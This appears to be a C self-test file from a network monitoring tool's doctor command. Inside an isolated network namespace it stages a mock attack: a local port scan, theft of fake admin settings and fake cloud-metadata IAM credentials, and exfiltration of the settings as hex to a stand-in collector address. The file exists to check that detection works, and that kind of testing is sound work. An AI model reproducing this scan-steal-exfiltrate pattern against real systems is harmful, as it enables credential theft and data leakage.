#include "cmd/doctor/self_test_attack.h"

#include <arpa/inet.h>
#include <fcntl.h>
#include <net/if.h>
#include <poll.h>
#include <sched.h>
#include <signal.h>
#include <stdio.h>
#include <sys/ioctl.h>
#include <sys/wait.h>
#include <unistd.h>

#include "base/file.h"

#define COLLECTOR "203.0.113.66"
#define PORT 8080
#define PORTS_SCANNED 12
#define PATIENCE_SECONDS 10
/* Without eBPF, a connection must last for its process to be found. */
#define ANSWER_DELAY_MS 200
#define SETTINGS "db_user=billing\ndb_password=Tz4w8Hq1-self-test-Nd6Yb3Ks0Rv\n"

static const struct visit {
	const char *address, *target, *answer;
	bool exfiltrates; /* appends the first visit's answer to the target, as hex */
} visits[] = {
	{ "127.0.0.1", "/admin/settings", SETTINGS, false },
	{ SELF_TEST_METADATA, "/latest/meta-data/iam/security-credentials/self-test",
	  "{\"Code\":\"Success\",\"AccessKeyId\":\"SELFTEST\",\"SecretAccessKey\":\"made-up\"}",
	  false },
	{ COLLECTOR, "/c?data=", "ok", true },
};

static struct sockaddr_in endpoint_of(const char *address, uint16_t port)
{
	struct sockaddr_in at = { .sin_family = AF_INET, .sin_port = htons(port) };

	inet_pton(AF_INET, address, &at.sin_addr);
	return at;
}

static int open_socket(void)
{
	const struct timeval patience = { .tv_sec = PATIENCE_SECONDS };
	int fd = socket(AF_INET, SOCK_STREAM | SOCK_CLOEXEC, 0);

	if (fd >= 0)
		setsockopt(fd, SOL_SOCKET, SO_RCVTIMEO, &patience, sizeof(patience));
	return fd;
}

static bool set_up_loopback(int fd)
{
	struct ifreq request = { .ifr_name = "lo", .ifr_flags = IFF_UP | IFF_LOOPBACK };
	bool done = ioctl(fd, SIOCSIFFLAGS, &request) == 0;

	for (size_t i = 1; done && i < COUNT_OF(visits); i++) {
		struct sockaddr_in at = endpoint_of(visits[i].address, 0);

		snprintf(request.ifr_name, sizeof(request.ifr_name), "lo:%zu", i);
		memcpy(&request.ifr_addr, &at, sizeof(at));
		done = ioctl(fd, SIOCSIFADDR, &request) == 0;
	}
	return done;
}

int self_test_open_mocks(struct error *error)
{
	struct sockaddr_in at = endpoint_of("0.0.0.0", PORT);

	if (unshare(CLONE_NEWNET))
		return error_set(error, -EPERM, "cannot make a network namespace: %m");
	int fd = open_socket();
	if (fd >= 0 && set_up_loopback(fd) && bind(fd, (struct sockaddr *)&at, sizeof(at)) == 0 &&
	    listen(fd, 1) == 0)
		return fd;
	error_format(error, "cannot start the mock servers: %m");
	if (fd >= 0)
		close(fd);
	return -EIO;
}

static int dial(const char *address, uint16_t port)
{
	struct sockaddr_in at = endpoint_of(address, port);
	int fd = open_socket();

	if (fd >= 0 && connect(fd, (struct sockaddr *)&at, sizeof(at))) {
		close(fd);
		return -1;
	}
	return fd;
}

static bool fetch(const struct visit *v)
{
	struct buffer text = { 0 };
	int fd = dial(v->address, PORT);

	if (fd < 0)
		return false;
	buffer_printf(&text, "GET %s", v->target);
	if (v->exfiltrates)
		buffer_add_hex(&text, BYTES(SETTINGS));
	buffer_printf(&text, " HTTP/1.1\r\nHost: %s:%d\r\nUser-Agent: strayflow-self-test\r\n\r\n",
	              v->address, PORT);
	bool done = !file_write_all(fd, buffer_bytes(&text)) && !file_read_fd(fd, 4096, &text);
	buffer_free(&text);
	close(fd);
	return done;
}

static bool join(const char *cgroup)
{
	int folder = open(cgroup, O_RDONLY | O_DIRECTORY | O_CLOEXEC);
	int members = openat(folder, "cgroup.procs", O_WRONLY | O_CLOEXEC);

	return members >= 0 && file_write_all(members, BYTES("0")) == 0;
}

/* Runs in the child. Its exit status is the errno of what failed. */
static int play_agent(const char *cgroup)
{
	if (!join(cgroup))
		return errno;
	for (uint16_t port = PORT + 1; port <= PORT + PORTS_SCANNED; port++)
		dial("127.0.0.1", port); /* refused */
	for (size_t i = 0; i < COUNT_OF(visits); i++)
		if (!fetch(&visits[i]))
			return errno;
	return 0;
}

static bool serve(int listener, const struct visit *v)
{
	char request[4096];
	int fd = accept4(listener, NULL, NULL, SOCK_CLOEXEC);

	if (fd < 0)
		return false;
	bool done =
		recv(fd, request, sizeof(request), 0) > 0 && poll(NULL, 0, ANSWER_DELAY_MS) == 0 &&
		dprintf(fd, "HTTP/1.1 200 OK\r\nContent-Length: %zu\r\nConnection: close\r\n\r\n%s",
	                strlen(v->answer), v->answer) > 0;
	close(fd);
	return done;
}

int self_test_attack(int listener, const char *cgroup, struct error *error)
{
	pid_t agent = fork();
	bool served = true;
	int status = 0;

	if (agent < 0)
		return error_set(error, -EIO, "cannot start the mock agent: %m");
	if (agent == 0)
		_exit(play_agent(cgroup));
	for (size_t i = 0; served && i < COUNT_OF(visits); i++)
		served = serve(listener, &visits[i]);
	if (!served)
		kill(agent, SIGKILL);
	waitpid(agent, &status, 0);
	if (!served || status)
		return error_set(error, -EIO, "the mock agent failed: %s",
		                 WIFEXITED(status) ? strerror(WEXITSTATUS(status)) : "it hung");
	return 0;
}
